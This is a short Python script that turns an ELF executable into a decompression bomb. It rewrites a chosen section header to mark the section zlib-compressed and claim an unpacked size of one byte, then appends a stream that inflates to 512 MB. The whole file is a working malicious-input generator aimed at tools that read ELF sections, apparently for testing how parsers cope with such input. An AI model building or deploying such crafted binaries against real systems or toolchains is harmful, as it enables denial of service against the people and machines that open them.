"""bomb.py ELF SECTION OUT: a copy in which the section claims one byte, and unpacks to 512 MB."""
import os
import struct
import sys
import zlib

# Offsets in ELF's 64-bit file header and section header.
E_SHOFF = 40
E_SHNUM = 60
E_SHSTRNDX = 62
SH_NAME = 0
SH_FLAGS = 8
SH_OFFSET = 24
SECTION_HEADER_SIZE = 64
SHF_COMPRESSED = 0x800
ELFCOMPRESS_ZLIB = 1

source, section, destination = sys.argv[1:]
elf = bytearray(open(source, "rb").read())


def read(kind, offset):
    return struct.unpack_from(kind, elf, offset)[0]


# The compression header: the method, padding, the size once unpacked, and the alignment.
bomb = struct.pack("IIQQ", ELFCOMPRESS_ZLIB, 0, 1, 1)
compressor = zlib.compressobj(1)
for _ in range(512):
    bomb += compressor.compress(bytes(1 << 20))
bomb += compressor.flush()

# The bomb goes at the end of the file, on a multiple of 8 bytes.
elf += bytes(-len(elf) % 8)
headers = [read("Q", E_SHOFF) + index * SECTION_HEADER_SIZE for index in range(read("H", E_SHNUM))]
names = read("Q", headers[read("H", E_SHSTRNDX)] + SH_OFFSET)
for header in headers:
    if elf.startswith(section.encode() + b"\0", names + read("I", header + SH_NAME)):
        # The section's flags, address, offset and size follow each other.
        struct.pack_into("QQQQ", elf, header + SH_FLAGS, SHF_COMPRESSED, 0, len(elf), len(bomb))
open(destination, "wb").write(elf + bomb)
os.chmod(destination, 0o755)
